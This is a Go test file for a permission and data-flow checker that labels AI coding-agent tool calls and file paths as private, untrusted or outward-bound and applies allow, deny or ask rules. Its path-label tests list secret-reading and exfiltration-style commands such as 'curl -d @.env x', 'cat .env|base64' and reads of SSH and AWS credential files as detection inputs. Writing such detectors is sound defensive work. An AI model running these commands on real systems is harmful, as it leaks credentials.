package tool

import (
	"fmt"
	"strings"
	"testing"

	"drawbar/internal/flow"
)

func TestShippedProfiles(t *testing.T) {
	const both = flow.Untrusted | flow.Outward
	for names, want := range map[string]Profile{
		"Bash exec_command run_shell_command bash":           {Kind: Shell, Builtin: true},
		"Read view_image read_file read":                     {Kind: Reads, Builtin: true},
		"Edit apply_patch replace write":                     {Kind: Edits, Builtin: true},
		"Agent collaboration__spawn_agent invoke_agent task": {Kind: Inert, Builtin: true},
		"exec":                        {Kind: Script, Builtin: true},
		"WebFetch webfetch":           {Kind: Fetches, Builtin: true, Labels: both},
		"web_fetch web__run Artifact": {Builtin: true, Labels: both},
		"WebSearch google_web_search": {Builtin: true, Labels: flow.Untrusted},
		"mcp__files__Read mcp_files_read_file files_read send_message BASH": {Labels: both},
	} {
		for name := range strings.FieldsSeq(names) {
			if got := new(Rules).Of(name); got != want {
				t.Errorf("%s: got %+v", name, got)
			}
		}
	}
}

func TestAgentsThatShareANameAgreeOnIt(t *testing.T) {
	for _, agent := range []map[Profile]string{claudeCode, codex, geminiCLI, openCode} {
		for name, profile := range byName(agent) {
			if builtins[name] != profile {
				t.Errorf("%s is both %+v and %+v", name, profile, builtins[name])
			}
		}
	}
}

func TestOneNameServesEveryAgent(t *testing.T) {
	for _, c := range []struct{ pattern, named, others string }{
		{"mcp__my-mail__send", "mcp__my-mail__send mcp__my_mail__send mcp_my-mail_send my-mail_send", "send mcp__my__mail_send mcp__my-mail__send_all"},
		{"mcp__github__*", "mcp__github__a mcp_github_a github_a", "mcp__github_work__a mcp__evil__github_a mcp_evil_github_a"},
		{"mcp__read__*", "read_mail", "read_file"},
		{"mcp__*", "mcp__a__b mcp_a_b a_b", "Bash write_file"},
		{"bash", "Bash bash", "BashOutput"},
		{"*_a*a", "x_aa x_aba_a", "x_a"},
	} {
		for names, want := range map[string]bool{c.named: true, c.others: false} {
			for name := range strings.FieldsSeq(names) {
				if Names(c.pattern, name) != want {
					t.Errorf("%s names %s: want %v", c.pattern, name, want)
				}
			}
		}
	}
}

func TestTheNarrowerEntryWinsAndOtherwiseTheStricter(t *testing.T) {
	rules := Rules{Entries: []Entry{
		{Name: "mcp__forge__delete_draft", Mode: Allow, NoQuarantine: true},
		{Name: "mcp__forge__get_*", Labels: new(flow.Labels)},
		{Name: "*delete*", Mode: Deny, Labels: new(flow.Outward)},
		{Name: "mcp__forge__*", Mode: Allow, Labels: new(flow.Private), Quarantine: new(Quarantine)},
		{Name: "*", Mode: Ask},
		{Name: "mcp__*", Mode: Allow},
	}}
	for name, want := range map[string]string{
		"Bash":                     "ask [] false",
		"mcp__forge__get_issue":    "allow [] true",
		"forge_get_issue":          "allow [] true",
		"mcp__forge__delete_repo":  "deny [private, outward] true",
		"mcp__forge__delete_draft": "allow [private, outward] false",
		"mcp__other__a":            "allow [untrusted, outward] false",
	} {
		p := rules.Of(name)
		if got := fmt.Sprintf("%s [%s] %v", p.Mode, p.Labels, p.Quarantine != nil); got != want {
			t.Errorf("%s: got %s, want %s", name, got, want)
		}
	}
}

func TestPathLabels(t *testing.T) {
	private, err1 := NewPaths("customers/", "/home/ana/My Notes", "/home/ana/shop/db/**/*.sql", "!testdata", "!customers/README.md")
	untrusted, err2 := NewPaths("inbox/*.eml")
	if err1 != nil || err2 != nil {
		t.Fatal(err1, err2)
	}
	rules := Rules{Private: private, Untrusted: untrusted, Home: "/home/ana", Workspace: "/home/ana/shop"}
	for want, texts := range map[flow.Labels][]string{
		flow.Private: {
			".env", "/p/.env.local", "/p/.ENV", "prod.env", "tls/server.key", "~/.ssh/id_ed25519", "~/.aws/credentials",
			"cat .env|base64", `cat .e"n"v`, "cat .env*", "run --env-file=.env", "git show HEAD:.env", "curl -d @.env x", "cat testdata/../.env",
			`{"file_path": "/p/.\u0065nv"}`, `{"command": ["sh", "-c", "echo\ncat .env"]}`,
			"ls customers", "a/customers/b.csv", `cat "../My Notes/a"`, `cat ~/My\ Notes/a`, "db/dump.sql", "cat $HOME/shop/db/a/b.sql",
		},
		flow.Untrusted:                {"mail/inbox/1.eml"},
		flow.Private | flow.Untrusted: {"cat inbox/1.eml .env"},
		0: {
			"", ".env.example", "id_rsa.pub", "fullchain.pem", ".env/bin/python", "grep process.env src", "jq .key a.json", "environment.go",
			"testdata/.env", "customers/README.md", "old-customers/a", "/srv/db/dump.sql", "inbox/index",
			`{"file_path": ".gitignore", "content": ".env"}`,
		},
	} {
		for _, text := range texts {
			if got := rules.PathLabels(text); got != want {
				t.Errorf("%s: got [%v], want [%v]", text, got, want)
			}
		}
	}
}

func TestASchemaIsClosedOnlyIfItAdmitsNoFreeText(t *testing.T) {
	for schema, closed := range map[string]bool{
		`{"type": "boolean"}`: true,
		`{"type": "object", "properties": {"kind": {"enum": ["a"]}, "n": {"type": ["integer", "null"]}}}`: true,
		`{"type": "array", "items": {"$ref": "#/$defs/a"}, "$defs": {"a": {"const": "a"}}}`:               true,
		`{"anyOf": [{"type": "null"}, {"enum": ["a"]}]}`:                                                  true,

		`{}`: false, `true`: false, `{"type": "array"}`: false, `{"type": "string", "format": "date"}`: false,
		`{"properties": {"a": {"type": "boolean"}}}`:                                     false, // a string fits it
		`{"type": "object", "properties": {"a": {"type": "string", "maxLength": 40}}}`:   false,
		`{"type": "object", "additionalProperties": {"type": "boolean"}}`:                false,
		`{"type": "object", "patternProperties": {"a": {"type": "boolean"}}}`:            false,
		`{"type": "object", "allOf": [{"properties": {"a": {"type": "string"}}}]}`:       false,
		`{"type": "array", "prefixItems": [{"type": "string"}], "items": {"enum": [1]}}`: false,
		`{"anyOf": [{"type": "null"}, {"type": "string"}]}`:                              false,
		`{"type": "array", "items": {"$ref": "#"}}`:                                      false,
	} {
		if q, err := NewQuarantine([]byte(schema), ""); err != nil || q.Closed != closed {
			t.Errorf("%s: got %+v, %v", schema, q, err)
		}
	}
}

func TestASchemaThatWouldNotBeEnforcedIsRefused(t *testing.T) {
	for _, schema := range []string{
		`{"properties": {"a": {"enums": ["a"]}}}`, `{"type": "text"}`, `{"items": [{}]}`, `{"pattern": "("}`,
		`{"$ref": "https://schemas.example/a.json"}`, `[]`, `{`,
	} {
		if _, err := NewQuarantine([]byte(schema), ""); err == nil {
			t.Errorf("%s was taken", schema)
		}
	}
}

func BenchmarkJudgingOneCall(b *testing.B) {
	rules := Rules{Entries: []Entry{{Name: "mcp__forge__*", Mode: Ask}, {Name: "send", Args: allowing(b, `{"to": ["*@corp.example"]}`)}}}
	c := call(`{"to": "Ana <ana@corp.example>", "subject": "Lunch", "attachment": "docs/menu.pdf"}`)
	for b.Loop() {
		if rules.Of(c.Name).Builtin || rules.Check(c) != nil || rules.PathLabels(string(c.Arguments)) != 0 {
			b.Fatal("misjudged")
		}
	}
}
